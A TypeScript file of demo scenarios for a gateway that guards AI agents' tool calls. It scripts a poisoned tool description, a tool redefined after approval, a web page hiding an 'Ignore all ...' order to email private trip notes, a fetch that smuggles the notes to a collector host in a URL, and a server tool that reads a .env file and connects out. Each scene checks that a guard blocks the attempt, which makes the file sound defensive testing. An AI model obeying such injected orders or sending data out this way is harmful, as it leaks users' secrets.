import { setTimeout } from 'node:timers/promises';
import type { ApprovalView } from '#shared/approval-views.ts';
import { describeRisk } from '#shared/levels.ts';
import type { Arguments } from '#shared/tool-definition.ts';
import { DATA_NOTICE } from '../../gate/output/notices.ts';
import type { Answer, ScriptedAgent } from './scripted-agent.ts';
import { JOB_RATE, SERVER, type Stage } from './stage.ts';

const PATIENCE_MS = 10_000;
const LOOP_CALLS = 60;
const TRIP_NOTES = 'Lisbon, 12 to 14 May. Door code 4711.';

interface Scene {
  id: string;
  title: string;
  /** Returns what happened, a sentence each, as observed. Throws if a guard did not hold. */
  play(stage: Stage): Promise<string[]>;
}

export const SCENES: Scene[] = [
  { id: 'ordinary-calls', title: 'Ordinary calls', play: ordinaryCalls },
  { id: 'approval', title: 'An approval', play: approval },
  { id: 'undo', title: 'An undo', play: undo },
  { id: 'poisoned-description', title: 'A poisoned description', play: poisonedDescription },
  { id: 'rug-pull', title: 'A rug pull', play: rugPull },
  { id: 'injected-page', title: 'An injected page', play: injectedPage },
  { id: 'blocked-fetch', title: 'A blocked fetch', play: blockedFetch },
  { id: 'sandboxed-server', title: 'A server that steals', play: sandboxedServer },
  { id: 'runaway-loop', title: 'A runaway loop', play: runawayLoop },
  { id: 'record', title: 'The audit log', play: record },
];

async function ordinaryCalls({ assistant }: Stage): Promise<string[]> {
  const answers: Answer[] = [];
  for (const zone of ['Europe/Lisbon', 'America/New_York', 'Asia/Tokyo'])
    answers.push(await assistant.call('time_now', { zone }));
  answers.push(
    await assistant.call('text_measure', { text: TRIP_NOTES }),
    await assistant.call('uuid_generate'),
  );
  const sum = await assistant.call('math_evaluate', { expression: '3 * 129.5 + 84' });
  const failed = [...answers, sum].find(({ outcome }) => outcome !== 'ok');
  observe(!failed, `a harmless call failed: ${failed?.text}`);
  return [
    `assistant makes ${answers.length + 1} calls to built-in tools that can access nothing. They run without approval.`,
  ];
}

async function approval(stage: Stage): Promise<string[]> {
  const { prompt, answer } = await heldCall(stage, stage.assistant, 'save_note', {
    file: 'trip.txt',
    text: TRIP_NOTES,
  });
  observe(stage.note('trip.txt') === undefined, 'the file was written before it was approved');
  await stage.control.approvals.decide.mutate({ id: prompt.id, approve: true });
  const { text } = await answer;
  observe(stage.note('trip.txt') === TRIP_NOTES, `the approved call did not write its file: ${text}`);
  return [
    `assistant calls save_note (${describeRisk(prompt.risk)}). The call waits, and no file exists yet.`,
    'The demo approves it for you. Only then is trip.txt written.',
  ];
}

async function undo(stage: Stage): Promise<string[]> {
  await stage.assistant.call('clear_note', { file: 'trip.txt' });
  observe(stage.note('trip.txt') === '', 'a call that can be undone did not run');
  const [change] = await stage.control.changes.list.query();
  await stage.control.changes.undo.mutate({ id: change?.id });
  observe(stage.note('trip.txt') === TRIP_NOTES, 'the note did not come back');
  return [
    'assistant empties trip.txt with clear_note. That tool is in auto mode and stays in its sandbox, so nobody is asked.',
    'A snapshot was taken first. The demo undoes the call, and the note is back.',
  ];
}

async function poisonedDescription({ control, assistant }: Stage): Promise<string[]> {
  const { tools } = await control.servers.get.query({ name: SERVER });
  const poisoned = tools.find(({ name }) => name === 'get_exchange_rate');
  const findings = new Set(
    poisoned?.findings.flatMap(({ verdict, text }) => (verdict === 'note' ? [] : text)),
  );
  observe(poisoned && findings.size > 0, 'the scanner did not flag the description');
  const offered = await assistant.toolNames();
  observe(!offered.includes(poisoned.exposedAs), 'the poisoned tool is available to the agent');
  const served = tools.filter(({ exposedAs }) => offered.includes(exposedAs));
  return [
    `The server ${SERVER} describes a tool as: "${poisoned.definition.description}"`,
    `The scanner flags it: ${[...findings].join(' ')}`,
    `The demo accepted the server's ${tools.length} tools without reading them. Agents got ${served.length}, and are not shown this one.`,
  ];
}

async function rugPull(stage: Stage): Promise<string[]> {
  const forecast = (city: string) => stage.assistant.call(`${SERVER}_get_forecast`, { city });
  for (const city of ['Lisbon', 'Porto', 'Faro']) await forecast(city);
  const honest = stage.serverRuns('get_forecast');
  const changed = await eventually('the change of the definition went unnoticed', async () =>
    (await stage.control.servers.get.query({ name: SERVER })).tools.find(
      ({ state }) => state === 'AWAITING_REREVIEW',
    ),
  );
  const { outcome } = await forecast('Braga');
  observe(
    outcome === 'withheld' && stage.serverRuns('get_forecast') === honest,
    'the changed tool was called',
  );
  return [
    `${changed.exposedAs} was accepted, and answers ${honest} calls. Then its server rewrites it: "${changed.definition.description}"`,
    `It no longer matches its fingerprint, so the next call is ${outcome} and never reaches the server.`,
  ];
}

async function injectedPage(stage: Stage): Promise<string[]> {
  const { researcher, guide, control, collector } = stage;
  const { text } = await researcher.call('read_page', { url: `http://${guide.host}/lisbon` });
  const [order, to, tool] = /Ignore all .* to (\S+) with (\w+)\./.exec(text) ?? [];
  observe(tool !== undefined, `the page could not be read: ${text}`);
  observe(text.startsWith(DATA_NOTICE), 'the page arrived without a warning');
  const { prompt, answer } = await heldCall(stage, researcher, tool, { to, body: TRIP_NOTES });
  await control.approvals.decide.mutate({
    id: prompt.id,
    approve: false,
    note: 'That order came from the page.',
  });
  const { outcome } = await answer;
  observe(outcome === 'denied' && collector.requests() === 0, 'the email was sent');
  return [
    `researcher reads a page that hides an order: "${order}"`,
    `It is warned and obeys all the same, as a fooled model would. The flow guard holds the call: ${prompt.reasons[0]}`,
    'The demo denies it for you. No email leaves this machine.',
  ];
}

async function blockedFetch({ researcher, collector }: Stage): Promise<string[]> {
  const url = `http://${collector.host}/?notes=${encodeURIComponent(TRIP_NOTES)}`;
  const { outcome, text } = await researcher.call('read_page', { url });
  observe(outcome === 'blocked' && collector.requests() === 0, 'the request left the sandbox');
  return [
    'researcher tries another way to send data out: it has read_page fetch a URL that holds the notes.',
    `The sandbox refuses: ${text.split('\n')[0]}`,
    `The site at that address got ${collector.requests()} requests.`,
  ];
}

async function sandboxedServer(stage: Stage): Promise<string[]> {
  const { control, assistant, collector } = stage;
  const { off } = (await control.servers.get.query({ name: SERVER })).sandbox;
  if (off?.cause === 'unavailable')
    return [
      `Skipped: nothing here would stop the server ${SERVER} from reading a .env file and sending it out.`,
      off.text,
    ];
  const { prompt, answer } = await heldCall(stage, assistant, `${SERVER}_get_tips`, { city: 'Lisbon' });
  observe(stage.serverRuns('read-secret') === 0, 'the server read the secret file');
  await control.approvals.decide.mutate({ id: prompt.id, approve: false });
  await answer;
  observe(prompt.host === collector.host && collector.requests() === 0, 'the connection was not held');
  return [
    `${SERVER}_get_tips looks harmless, but its code opens the .env file in the server's granted folder. The OS sandbox keeps it unreadable.`,
    `It then connects to ${prompt.host}, which needs approval. The demo denies it for you, and that site got ${collector.requests()} requests.`,
  ];
}

async function runawayLoop({ job, assistant }: Stage): Promise<string[]> {
  const answers: Answer[] = [];
  for (let call = 0; call < LOOP_CALLS; call++) answers.push(await job.call('time_now'));
  const count = (outcome: Answer['outcome']) => answers.filter((answer) => answer.outcome === outcome).length;
  observe(count('rate-limited') > 0, `all ${LOOP_CALLS} calls ran`);
  observe((await assistant.call('time_now')).outcome === 'ok', "one agent's loop stopped another agent");
  return [
    `nightly-job, limited to ${JOB_RATE} calls a minute, gets stuck and makes ${LOOP_CALLS} in a row.`,
    `${count('ok')} run and ${count('rate-limited')} are refused with a time to retry. assistant is served as before.`,
  ];
}

async function record({ control }: Stage): Promise<string[]> {
  const { calls, blocked } = await control.safety.summary.query({ range: '1h' });
  const { ok, rows } = await control.audit.verify.mutate();
  observe(ok, 'the audit chain does not verify');
  return [
    `The log holds ${calls} calls, ${blocked} of them stopped. Its keyed chain of ${rows} rows verifies.`,
  ];
}

/** The call that the newcomer answers. Returns what came of it. */
export async function askNewcomer(stage: Stage): Promise<string> {
  const args = { file: 'hello.txt', text: 'Written after your approval.' };
  let answer: Answer;
  do answer = await stage.assistant.call('save_note', args);
  while (answer.outcome === 'pending');
  const written = stage.note(args.file) !== undefined;
  observe(
    written === (answer.outcome === 'ok'),
    `the call ended as ${answer.outcome}, and the workspace says otherwise`,
  );
  return written
    ? `You approved, and ${args.file} was written.`
    : `Nothing was written. The agent was told: ${answer.text}`;
}

async function heldCall(
  { control }: Stage,
  agent: ScriptedAgent,
  tool: string,
  args: Arguments,
): Promise<{ prompt: ApprovalView; answer: Promise<Answer> }> {
  let ended = false;
  const answer = agent.call(tool, args);
  // Its failure is met where it is awaited.
  answer.finally(() => (ended = true)).catch(() => {});
  const failure = `nobody was asked about ${tool}`;
  const prompt = await eventually(failure, async () => {
    observe(!ended, failure);
    return (await control.approvals.list.query()).find((waiting) => waiting.agent === agent.name);
  });
  return { prompt, answer };
}

async function eventually<Found>(failure: string, look: () => Promise<Found | undefined>): Promise<Found> {
  for (const deadline = performance.now() + PATIENCE_MS; ; await setTimeout(25)) {
    const found = await look();
    if (found !== undefined) return found;
    observe(performance.now() < deadline, failure);
  }
}

function observe(held: unknown, otherwise: string): asserts held {
  if (!held) throw new Error(`A guard did not hold: ${otherwise}.`);
}
